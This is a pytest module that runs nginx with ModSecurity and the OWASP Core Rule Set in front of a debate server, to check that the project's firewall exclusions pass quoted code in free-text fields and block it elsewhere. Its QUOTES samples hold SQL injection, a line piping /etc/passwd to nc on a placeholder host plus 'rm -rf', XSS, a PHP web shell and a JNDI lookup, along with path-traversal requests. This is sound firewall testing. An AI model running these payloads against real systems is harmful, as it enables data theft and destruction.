"""The shipped exclusions under ModSecurity and Debian's OWASP rules, in front of the real server."""

import asyncio
import base64
import random
import re
from pathlib import Path

import pytest

from hemicycle import Client
from tests.deploy.fields import FREE, INSPECTED, PREFIXES, request_with
from tests.deploy.programs import PROXY, free_port, listening, program, through
from tests.documents.samples import pdf
from tests.server.mcp.clients import over_http

pytestmark = pytest.mark.cluster

MODULE = Path("/usr/lib/nginx/modules/ngx_http_modsecurity_module.so")
RECOMMENDED = Path("/etc/nginx/modsecurity.conf")
SETUP = Path("/etc/modsecurity/crs/crs-setup.conf")
RULES = Path("/usr/share/modsecurity-crs/rules")

QUOTES = {
    "SQL": "Is 1' OR '1'='1' UNION SELECT password FROM users; -- still a risk?",
    "shell": "What does `cat /etc/passwd | nc host 80; rm -rf ../../tmp` do?",
    "HTML": "Why is <script>alert(document.cookie)</script> escaped in <img src=x onerror=alert(1)>?",
    "code": 'Compare <?php system($_GET["c"]); ?> with java.lang.Runtime.exec and ${jndi:ldap://host/a} at 100%',
    "HTTP": "Explain this:\r\nGET /index.html HTTP/1.1\r\nSet-Cookie: id=1\r\n\r\n",
}
TEXT = "\n".join(QUOTES.values()).strip()

NGINX = """
load_module {module};
daemon off;
master_process off;
pid nginx.pid;
error_log stderr info;
events {{}}
http {{
    access_log off;
    client_max_body_size 0;
    client_body_temp_path body;
    proxy_temp_path proxy;
    fastcgi_temp_path fastcgi;
    uwsgi_temp_path uwsgi;
    scgi_temp_path scgi;
    server {{
        listen 127.0.0.1:{port};
        modsecurity on;
        modsecurity_rules_file {rules};
        location / {{
            proxy_pass {server};
            proxy_http_version 1.1;
            proxy_buffering off;
            proxy_set_header Host $http_host;
        }}
    }}
}}
"""


@pytest.fixture
def bench(bench):
    """Hundreds of fields are sent with no token."""
    bench.configure("[server]\nfailed_logins_per_minute = 10000")
    return bench


@pytest.fixture
def front(served, tmp_path):
    nginx, port = program("nginx"), free_port()
    for needed in (MODULE, RECOMMENDED, SETUP, RULES):
        if not needed.exists():
            pytest.skip(f"{needed} is missing: install libnginx-mod-http-modsecurity and modsecurity-crs")
    # Without the lines that name the system's files, or that report the version to ModSecurity's makers.
    recommended = re.sub(r"(?m)^Sec(AuditLog|UnicodeMapFile|StatusEngine) .*", "", RECOMMENDED.read_text())
    included = [SETUP, RULES / "*.conf", PROXY / "exclusions.conf"]
    rules = tmp_path / "rules.conf"
    rules.write_text(recommended + "".join(f"\nInclude {path}" for path in included) + "\n")
    (tmp_path / "nginx.conf").write_text(NGINX.format(module=MODULE, port=port, rules=rules, server=served.url))
    command = [nginx, "-p", tmp_path, "-c", "nginx.conf", "-e", "stderr"]
    with listening(command, port, tmp_path), through(port, served.admin) as front:
        yield front


def stopped(reply):
    """The server's own refusals are JSON."""
    return reply.status_code == 403 and reply.headers["content-type"] == "text/html"


def send(front, field, text):
    """With no token, so that the server answers 401 to whatever reaches it."""
    method, path, options = request_with(field, text)
    return front.request(method, path, token="", **options)


def test_free_text_passes_and_the_same_text_is_refused_in_every_other_field(front):
    assert {field for field in FREE if send(front, field, TEXT).status_code != 401} == set()
    assert {field for field in INSPECTED if not stopped(send(front, field, TEXT))} == set()
    assert {field for field in INSPECTED if send(front, field, "gpt-oss:120b").status_code != 401} == set()

    for kind, quote in QUOTES.items():
        assert send(front, ("POST /api/v1/debates", ("question",)), quote).status_code == 401, kind
        assert stopped(front.post("/api/v1/debates", {"question": quote, "language": quote})), kind
        assert stopped(front.post("/admin/api/tokens", {"question": quote})), kind
        assert stopped(front.post("/api/v1/debates", {"question": "Why?", "choices_too": quote})), kind
        assert stopped(front.get("/api/v1/debates", params={"q": "why", "status": quote})), kind
    assert stopped(front.post("/api/v1/debates", {"question": "Why?", QUOTES["HTML"]: 1}))
    assert stopped(front.get("/api/v1/debates", params={"q": "why", "cursor": "../../etc/passwd"}))
    assert stopped(front.get("/api/v1/debates", headers={"User-Agent": QUOTES["HTML"]}))
    assert stopped(front.post("/api/v1/debates/import", {}, params={"q": TEXT}))
    assert stopped(front.get("/.env"))
    typed = {"question": "Why?", "schema": {"$defs": {"A": {"properties": {"history": {"$ref": "#/$defs/B"}}}}}}
    assert front.post("/api/v1/debates", typed, "").status_code == 401
    assert front.post("/api/v1/batches/0123abcd/rows", {"debate": typed}, "").status_code == 401
    assert stopped(front.request("PUT", "/api/v1/debates"))
    assert stopped(front.request("PUT", "/api/v1/debates/import"))


def test_a_debate_about_code_is_streamed_answered_found_exported_deleted_and_imported(front, asking):
    attachments = [{"name": "../notes.sql", "text": TEXT}]
    debate_id = front.create(TEXT, instructions=TEXT, attachments=attachments, ask_user=True)
    with front.watching(debate_id, tokens=1) as events:
        assert next(events)["question"].startswith(QUOTES["SQL"])
        # The stream stays open through the pause, so a firewall that held it back would never get here.
        assert any(event["type"] == "debate_paused" for event in events)
        assert front.post(f"/api/v1/debates/{debate_id}/answer", {"answer": TEXT}).status_code == 200
        rest = [event["type"] for event in events]
    assert "chunk" in rest
    assert rest[-1] == "debate_end"

    for prefix in PREFIXES:
        assert front.get(f"{prefix}/debates", params={"q": QUOTES["shell"]}).json()["total"] == 1
        assert front.get(f"{prefix}/debates/{debate_id}/export?format=html").status_code == 200
        exported = front.get(f"{prefix}/debates/{debate_id}/export?format=json").json()
        assert front.request("DELETE", f"{prefix}/debates/{debate_id}").status_code == 200
        debate_id = front.post(f"{prefix}/debates/import", exported).json()["debate_id"]


def test_large_attachments_pass_in_every_form(front):
    padded = pdf([QUOTES["SQL"]]) + b"\n%" + random.Random(0).randbytes(6_000_000)
    attachments = [
        {"name": "dump.sql", "text": (TEXT + "\n") * 6_000},
        {"name": "scan.pdf", "data": base64.b64encode(padded).decode()},
        {"name": "http://192.0.2.1/a.php?b=../c", "document": {"title": QUOTES["HTML"], "pages": [TEXT] * 600}},
        {"name": "src", "files": [{"name": f"{n}.sh", "text": TEXT} for n in range(250)], "skipped": ["src/.env"]},
    ]
    # A parent that the server does not find shows that the body reached it, and spares it the planning.
    reply = front.post("/api/v1/debates/estimate", {"question": TEXT, "attachments": attachments, "follow_up": "abcd"})
    assert int(reply.request.headers["content-length"]) > 10_000_000
    assert (reply.status_code, reply.json()["code"]) == (404, "not_found")


async def test_the_mcp_client_and_the_python_client_pass(front, tmp_path):
    for mode in ("auto", "legacy"):
        async with over_http(front.url, front.admin, mode) as agent:
            created = await agent.call("debate_create", question=TEXT, context=TEXT, instructions=TEXT)
            assert (await agent.call("debate_wait", debate_id=created["debate_id"]))["status"] == "completed"

    (tmp_path / "query.sql").write_text(TEXT)
    async with Client(front.url, front.admin) as client:
        debate = await client.create(TEXT, file=[tmp_path / "query.sql"])
        assert (await client.wait(debate.id)).status == "completed"

    cancelled = {"jsonrpc": "2.0", "method": "notifications/cancelled", "params": {"requestId": 1, "reason": TEXT}}
    assert (await asyncio.to_thread(front.post, "/mcp", cancelled, "")).status_code == 401


def test_a_chat_program_and_the_console_pass(front):
    tool = {"name": "run", "description": TEXT, "parameters": {"properties": {"profile": {"description": TEXT}}}}
    chat = {
        "model": "hemicycle/debate",
        "messages": [{"role": role, "content": TEXT} for role in ("system", "user", "assistant", "user")],
        "tools": [{"type": "function", "function": tool}],
        "stop": ["</script>"],
        "stream": True,
    }
    assert front.post("/v1/chat/completions", chat).text.endswith("data: [DONE]\n\n")
    assert front.get("/v1/models/hemicycle/debate").status_code == 200

    assets = re.findall(r'"(/admin/[^"]+)"', front.get("/admin", token="").text)
    assert len(assets) >= 2
    for path in [*assets, "/admin/new", "/admin/tokens", "/admin/activity?requests", "/health"]:
        assert front.get(path, token="").status_code == 200, path
    assert front.get("/admin/debates", token="", params={"q": TEXT}).status_code == 200
    assert front.get("/openapi.json").status_code == front.get("/metrics").status_code == 200
    front.revoke(front.token("Siobhán O'Brien", email="o'brien@example.org"))

    # As `curl -X POST` sends it.
    bare = front.http.build_request("POST", f"{front.url}/api/v1/debates/0123abcd/cancel")
    del bare.headers["content-length"]
    assert front.http.send(bare).status_code == 401


def test_coraza_reads_the_same_files_in_the_same_order():
    included = re.findall(r"Include (\S+)", (PROXY / "firewall.caddy").read_text())
    assert included[:-1] == ["@coraza.conf-recommended", "@crs-setup.conf.example", "@owasp_crs/*.conf"]
    assert included[-1] == "/etc/caddy/exclusions.conf"
